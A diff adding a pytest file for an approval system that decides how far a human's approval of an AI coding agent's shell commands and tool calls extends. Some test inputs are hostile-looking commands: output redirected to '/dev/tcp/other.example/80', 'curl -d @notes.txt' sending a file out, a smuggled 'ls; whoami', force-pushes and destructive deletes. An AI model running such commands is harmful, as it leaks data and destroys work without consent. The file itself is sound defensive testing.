@@ -1,0 +1,190 @@
+"""What an answer that lasts covers, and how that reads."""
+
+import pytest
+
+from remit.catalog.workspace import Checkout
+from remit.errors import Refused
+from remit.pdp.approvals.acts import MAX_TEXT
+
+FEATURE = Checkout("/srv/app", "feature")
+PUSH = "git push origin feature"
+REPO = {"owner": "a", "repo": "b"}
+
+
+def words(desk, admission):
+    assert admission.outcome == "pending"
+    return [str(act) for act in desk.find(admission.approval).acts]
+
+
+@pytest.mark.parametrize(
+    ("approved", "other"),
+    [
+        ("gh api repos/a/b/pulls", "gh api -X PUT repos/a/b/pulls/3/merge"),
+        ("gh api repos/a/b/pulls", "gh api repos/a/b/pulls -f title=x"),
+        ("gh pr view 3", "gh pr merge 3"),
+        ("gh pr merge 3", "gh pr merge 4"),
+        ("gh pr merge 3", "GH_REPO=c/d gh pr merge 3"),
+        ("gh pr merge 3", "export GH_REPO=c/d; gh pr merge 3"),
+        ("gh pr merge 3", "env GH_REPO=c/d gh pr merge 3"),
+        ("gh pr merge 3", "source other.sh && gh pr merge 3"),
+        (PUSH, "git push origin main"),
+        (PUSH, "git push origin feature:main"),
+        (PUSH, "git push upstream feature"),
+        (PUSH, f"{PUSH} --force"),
+        (PUSH, f"{PUSH} && git push origin main"),
+        (PUSH, f"cd ../other && {PUSH}"),
+        (PUSH, f"cd ../other; {PUSH}"),
+        (PUSH, "git -C ../other push origin feature"),
+        (PUSH, f"{PUSH} > /dev/tcp/other.example/80"),
+        (f"rm a && {PUSH}", f"rm a && {PUSH} --force"),
+        ("npm install", "npm install -g x"),
+        ("npm install", "npm install x"),
+        ("rm a.tmp", "rm package.json"),
+        ("rm a.tmp", "rm -r a.tmp"),
+        ("rm '*.py'", "rm *.py"),
+        ("rm 'a b'", "rm a b"),
+        ("rm -r build", "rm -r src"),
+        ("kubectl scale deploy/a --replicas 3", "kubectl scale deploy/a --replicas 0"),
+        ("curl https://docs.example/a", "curl https://other.example/a"),
+        ("curl https://docs.example/a", "curl -X POST https://docs.example/a"),
+        ("curl https://docs.example/a", "curl -d @notes.txt https://docs.example/a"),
+        ("curl https://docs.example/a", "wget -O- https://docs.example/a"),
+        ("curl -X POST https://api.example/a", "curl -X POST https://api.example/b"),
+        ("echo a | curl -d @- https://api.example", "cat b | curl -d @- https://api.example"),
+        ("gh pr comment 3 --body hi", "gh pr comment 3 --body --delete-last"),
+        ("psql -c 'delete from t where id = 1'", "psql -c 'delete from t'"),
+    ],
+)
+def test_an_answer_does_not_cover_other_consequences(desk, coder, approved, other):
+    desk.answer(coder.run(approved), "session")
+    assert [coder.run(approved).outcome for _ in range(2)] == ["allow"] * 2
+    assert coder.run(other).outcome == "pending"
+
+
+@pytest.mark.parametrize(
+    ("approved", "like"),
+    [
+        (PUSH, f"git add . && git commit -m \"$(cat <<'E'\nFix\nE\n)\" && {PUSH} 2>&1 | tail -3"),
+        (PUSH, f"cd /srv/app && {PUSH}"),
+        (f"rm a.tmp && {PUSH}", PUSH),
+        (f"rm a.tmp && {PUSH}", "rm a.tmp"),
+        ("gh pr comment 3 --body hi", 'gh pr comment 3 --body "$(date)"'),
+        ("gh pr create --title=a --body=b", "gh pr create --title=c --body='d e'"),
+    ],
+)
+def test_an_answer_covers_the_like(desk, coder, approved, like):
+    desk.answer(coder.run(approved), "session")
+    assert coder.run(like).outcome == "allow"
+
+
+@pytest.mark.parametrize(
+    "command",
+    [
+        "python -c 'print(1)'",
+        'git push origin "$(git branch --show-current)"',
+        "B=$(cat b); gh pr merge 3",
+        "gh pr comment 3 --body x$(cat words)",
+        "find . -name '*.tmp' -exec rm {} +",
+        "git push",
+        "gh pr comment 3 --body $(cat words)",
+        "gh pr comment 3 --body=$(cat words)",
+        f"{PUSH} # {'x' * MAX_TEXT}",
+        " && ".join(f"rm {'a' * 200}{n}" for n in range(12)),
+    ],
+)
+def test_what_the_text_does_not_settle_is_approved_once_only(desk, coder, command):
+    pending = coder.run(command)
+    assert (words(desk, pending), desk.find(pending.approval).question.offers) == ([], ("once",))
+    with pytest.raises(Refused, match="once at a time"):
+        desk.answer(pending, "session")
+
+
+@pytest.mark.parametrize(
+    "command",
+    [
+        "git push",
+        "git push origin",
+        "git push -u origin HEAD",
+        "git push origin +@",
+        "git push origin HEAD:main",
+        "git push -o ci.skip origin",
+    ],
+)
+def test_a_push_that_names_no_branch_is_for_the_one_checked_out(desk, coder, command):
+    pending = coder.run(command, checkout=FEATURE)
+    assert words(desk, pending) == [f"run `{command}` on the branch feature in /srv/app"]
+    desk.answer(pending, "session")
+    assert coder.run(f"git commit -am x && {command}", checkout=FEATURE).outcome == "allow"
+    assert coder.run(command, checkout=Checkout("/srv/app", "main")).outcome == "pending"
+    for moved in ("git checkout main && ", "gh pr checkout 3 && ", "cd sub && "):
+        assert words(desk, coder.run(moved + command, checkout=FEATURE)) == []
+    assert words(desk, coder.run(command.replace("git", "git -C sub"), checkout=FEATURE)) == []
+
+
+@pytest.mark.parametrize(
+    ("command", "expected"),
+    [
+        (f"ls && {PUSH}", [f"run `{PUSH}` in /srv/app"]),
+        ("rm *.tmp", ["run `rm *.tmp` in /srv/app", "delete `/srv/app/*.tmp`"]),
+        ("A=1 gh pr create --title 'a b'", ["run `A=1 gh pr create --title …` in /srv/app"]),
+        ("gh pr create --body=x", ["run `gh pr create --body=…` in /srv/app"]),
+        ("cd sub; npm publish", ["run `npm publish` in /srv/app/sub or /srv/app"]),
+        (
+            "timeout 9 npm publish",
+            [f"run `{t}npm publish` in /srv/app" for t in ("", "timeout 9 ")],
+        ),
+        ("yes | npm publish", [f"run `{y}npm publish` in /srv/app" for y in ("yes | ", "")]),
+    ],
+)
+def test_the_scope_of_a_command_in_words(desk, coder, command, expected):
+    assert words(desk, coder.run(command)) == expected
+
+
+@pytest.mark.parametrize(
+    ("tool", "approved", "like", "other"),
+    [
+        ("attach", {"arn": "ViewOnlyAccess"}, {}, {"arn": "AdministratorAccess"}),
+        ("attach", {"content": "Deny"}, {}, {"content": "Allow"}),
+        ("mail", {"to": "a@x.example", "body": "a"}, {"body": "b"}, {"to": "b@x.example"}),
+        ("comment", {**REPO, "issue_number": 1}, {"issue_number": 2}, {"repo": "c"}),
+        ("comment", {**REPO, "branch": "fix", "title": "a"}, {"title": "b"}, {"branch": "main"}),
+        ("close", {**REPO, "issue_number": 1}, {}, {"issue_number": 2}),
+        ("post", {"url": "https://api.example/a", "body": "a"}, {}, {"body": "b"}),
+        ("fetch", {"url": "https://a.example/"}, {"url": "https://a.example/b/c"}, {"url": "b.io"}),
+        ("query", {"sql": "delete from t where a = 1"}, {}, {"sql": "delete from t"}),
+        ("bash", {"command": PUSH}, {"description": "x", "timeout": 9, "more": ""}, {"as": "root"}),
+        ("remote", {"command": "ls"}, {}, {"command": "ls; whoami"}),
+        ("remote", {"command": ": > a"}, {}, {"command": ": > b"}),
+        ("exec", {"argv": PUSH.split()}, {"workdir": "."}, {"workdir": "sub"}),
+    ],
+)
+def test_a_tools_arguments_are_part_of_the_scope(desk, coder, tool, approved, like, other):
+    desk.answer(coder.call(tool, **approved), "session")
+    assert [coder.call(tool, **approved | like).outcome for _ in range(2)] == ["allow"] * 2
+    assert coder.call(tool, **approved | other).outcome == "pending"
+
+
+@pytest.mark.parametrize(
+    ("tool", "arguments", "expected"),
+    [
+        ("write", {"path": "src/a", "content": "x"}, ["write single files in `/srv/app/src`"]),
+        ("read", {"path": "/a"}, ["read single files in `/`"]),
+        ("search", {"path": "src"}, ["read `/srv/app/src and all below it`"]),
+        ("query", {"sql": "select * from t"}, ["read `table:t`"]),
+        ("echo", {"text": "a"}, ["pass `…` (any arguments)"]),
+        ("refund", {"amount": 1}, ['pass `{"amount":1}` in /srv/app']),
+        (
+            "comment",
+            {**REPO, "body": "x"},
+            ['pass `{"body":"…","owner":"a","repo":"b"}` in /srv/app'],
+        ),
+        (
+            "bash",
+            {"command": "true", "x": "y"},
+            ["run `true` in /srv/app", "read with `true …`", 'set `{"x":"y"}`'],
+        ),
+        ("comment", {}, []),
+    ],
+)
+def test_the_scope_of_a_tools_call_in_words(desk, tool, arguments, expected):
+    assert words(desk, desk.session(escalate_at="REASONING").call(tool, **arguments)) == expected
